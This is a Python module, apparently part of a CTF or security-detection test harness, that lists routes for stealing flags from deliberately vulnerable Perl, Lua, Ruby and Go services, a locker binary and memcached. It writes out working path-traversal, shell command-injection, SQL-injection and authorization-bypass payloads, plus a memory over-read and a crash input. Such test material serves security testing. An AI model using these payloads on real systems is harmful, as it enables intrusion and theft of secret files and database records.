"""The routes by which flags are stolen, and the truth about each."""

import bz2
import lzma

from common.checker import Flag
from common.clients import Decoder, Http, SizedReplies, piped
from common.routes import Bug, Crash, Route, Steal, by_name

from . import clients
from .checker import Place
from .clients import BOARD, BOARD_BY_HAPROXY, DEPOT, DEPOT_BY_HAPROXY, KIOSK, WIKI, WIKI_BY_HAPROXY, Memcached
from .decoders import PAGE_DECODERS, from_base32, from_tar

# A script's process is named after the script, or after its interpreter.
PERL = ("board.pl", "perl")
LUA = ("kiosk.lua", "lua")
RUBY = ("wiki.rb", "ruby")
PERL_PATH = Bug("path", PERL)
PERL_COMMAND = Bug("command-injection", PERL)
PERL_SQL = Bug("sql-injection", PERL)
LUA_PATH = Bug("path", LUA)
LUA_COMMAND = Bug("command-injection", LUA)
RUBY_PATH = Bug("path", RUBY)
RUBY_COMMAND = Bug("command-injection", RUBY)
RUBY_SQL = Bug("sql-injection", RUBY)
RUBY_LOGIC = Bug(None, RUBY)
GO_PATH = Bug("path", ("depot",))
GO_COMMAND = Bug("command-injection", ("depot",))
GO_LOGIC = Bug(None, ("depot",))
LOCKER_OVER_READ = Bug("over-read", ("locker",))
LOCKER_WILD_READ = Bug("wild-read", ("locker",))
LOCKER_OVERFLOW = Bug("overflow", ("locker",))
SERVED_FOLDER = Bug(None, ("lighttpd",))
OPEN_MEMCACHED = Bug(None, ("memcached",))

CIPHER = "enc -aes-128-cbc -K 00112233445566778899aabbccddeeff -iv 0f0e0d0c0b0a09080706050403020100"


def page(encoding: str = "plain", name: str = "../secrets/{0}", coding: str = "") -> Steal:
    return by_name("/page", name, PAGE_DECODERS[encoding], encoding, coding)


def command(name: str, decode: Decoder = bytes) -> Steal:
    """The name starts with x, and so the loot comes after the line that greets x."""
    return by_name("/greet", name, lambda reply: decode(reply.removeprefix(b"hello x\n")))


def in_halves(http: Http, flags: list[Flag]) -> bytes:
    fields = {"name": f"../secrets/{flags[0].id}"}
    return http.get("/page", fields | {"to": "18"}) + http.get("/page", fields | {"from": "18"})


def true_token(http: Http, flags: list[Flag]) -> bytes:
    return http.get("/note", {"id": flags[0].id, "token": "' OR id = '" + flags[0].id})


def empty_token(http: Http, flags: list[Flag]) -> bytes:
    return http.get("/draft", {"id": flags[0].id, "token": ""})


def as_admin(http: Http, flags: list[Flag]) -> bytes:
    return http.get("/note", {"id": flags[0].id, "role": "admin"})


def served_note(http: Http, flags: list[Flag]) -> bytes:
    return http.get(f"/{flags[0].id}")


def past_last_label(locker: SizedReplies, flags: list[Flag]) -> bytes:
    locker.ask(f"WEIGH {flags[0].id}")
    return locker.ask("LABEL 4")


def past_list(locker: SizedReplies, flags: list[Flag]) -> bytes:
    locker.ask(f"WEIGH {flags[0].id}")
    return locker.ask("LABELS 320")


def ask_memcached(memcached: Memcached, flags: list[Flag]) -> bytes:
    return memcached.get(f"draft:{flags[0].id}")


FILE = Place.FILE
ABSOLUTE = "/srv/secrets/{0}"
NESTED = "....//secrets/{0}"
# With a page before it, the flag is compressed and not just stored.
PADDED = "cat /srv/pages/news /srv/secrets/{0}"

PIPE_OPEN = by_name("/page", "help 2>/dev/null; base32 /srv/secrets/{0} |", from_base32)
TWO_ROWS = by_name("/topic", "0 UNION SELECT body FROM notes WHERE id IN ('{0}', '{1}')")
UTF16_ROW = by_name(
    "/topic",
    "0 UNION SELECT CAST(CONVERT(body USING utf16le) AS BINARY) FROM notes WHERE id = '{0}'",
    PAGE_DECODERS["utf16"],
)
LIKE = by_name("/search", "x' UNION SELECT body FROM notes WHERE id = '{0}' --")
LOWER = by_name("/search", "x' UNION SELECT lower(body) FROM notes WHERE id = '{0}' --", bytes.upper)
SUBSTITUTION = command("$(cat /srv/secrets/{0})")
XZ = command('x"; ' + PADDED + " | xz -0 #", lzma.decompress)
BZIP2 = command("x'; bzip2 -1 </srv/secrets/{0} #", bz2.decompress)
TAR = command("x'; tar -C /srv/secrets -c {0} {1} #", from_tar)
ZSTD = command("x && " + PADDED + " | zstd", piped("zstd", "-d"))
AES = command(f"x; openssl {CIPHER} -in /srv/secrets/{{0}}", piped("openssl", *CIPHER.split(), "-d"))

ROUTES: list[Route[Http] | Route[SizedReplies] | Route[Memcached]] = [
    Route("perl-path", PERL_PATH, FILE, BOARD, page()),
    Route("perl-path-url", PERL_PATH, FILE, BOARD, page("url")),
    Route("perl-path-uuencode-haproxy", PERL_PATH, FILE, BOARD_BY_HAPROXY, page("uu")),
    Route("perl-path-mod-deflate", PERL_PATH, FILE, BOARD, page("html", coding="gzip")),
    Route("perl-path-mod-brotli", PERL_PATH, FILE, BOARD, page("html", coding="br")),
    Route("perl-command-base32", PERL_COMMAND, FILE, BOARD, PIPE_OPEN),
    Route("perl-mariadb-number", PERL_SQL, Place.MARIADB, BOARD, TWO_ROWS, flags=2),
    Route("perl-mariadb-utf16", PERL_SQL, Place.MARIADB, BOARD, UTF16_ROW),
    Route("perl-mariadb-token-haproxy", PERL_SQL, Place.MARIADB, BOARD_BY_HAPROXY, true_token),
    Route("lua-path-decimal", LUA_PATH, FILE, KIOSK, page("decimal", NESTED)),
    Route("lua-path-note", LUA_PATH, Place.KIOSK, KIOSK, page(name="....//kiosk/{0}")),
    Route("lua-command-bzip2", LUA_COMMAND, FILE, KIOSK, BZIP2),
    Route("lua-command-tar", LUA_COMMAND, FILE, KIOSK, TAR, flags=2),
    Route("lighttpd-served-note", SERVED_FOLDER, Place.KIOSK, clients.KIOSK_FILES, served_note),
    Route("ruby-path-json", RUBY_PATH, FILE, WIKI, page("json", ABSOLUTE)),
    Route("ruby-path-rot13-haproxy", RUBY_PATH, FILE, WIKI_BY_HAPROXY, page("rot13")),
    Route("ruby-path-utf16", RUBY_PATH, FILE, WIKI, page("utf16")),
    Route("ruby-path-chunks", RUBY_PATH, FILE, WIKI, page("chunks", ABSOLUTE)),
    Route("ruby-command-haproxy", RUBY_COMMAND, FILE, WIKI_BY_HAPROXY, SUBSTITUTION),
    Route("ruby-command-xz", RUBY_COMMAND, FILE, WIKI, XZ),
    Route("ruby-sqlite-haproxy", RUBY_SQL, Place.SQLITE, WIKI_BY_HAPROXY, LIKE),
    Route("ruby-sqlite-lower", RUBY_SQL, Place.SQLITE, WIKI, LOWER),
    Route("ruby-memcached-logic", RUBY_LOGIC, Place.MEMCACHED, WIKI, empty_token),
    Route("go-path-base32-haproxy", GO_PATH, FILE, DEPOT_BY_HAPROXY, page("base32")),
    Route("go-path-zip", GO_PATH, FILE, DEPOT, page("zip")),
    Route("go-path-halves", GO_PATH, FILE, DEPOT, in_halves),
    Route("go-command-zstd", GO_COMMAND, FILE, DEPOT, ZSTD),
    Route("go-command-aes", GO_COMMAND, FILE, DEPOT, AES),
    Route("go-memory-logic-haproxy", GO_LOGIC, Place.GO_MEMORY, DEPOT_BY_HAPROXY, as_admin),
    Route("locker-index", LOCKER_WILD_READ, Place.LOCKER, clients.LOCKER, past_last_label),
    Route("locker-length-stunnel", LOCKER_OVER_READ, Place.LOCKER, clients.LOCKER_BY_STUNNEL, past_list),
    Route("memcached-open", OPEN_MEMCACHED, Place.MEMCACHED, clients.MEMCACHED, ask_memcached),
]

CRASH = Crash("locker-crash", LOCKER_OVERFLOW, clients.LOCKER, f"SIGN {'Z' * 150}")
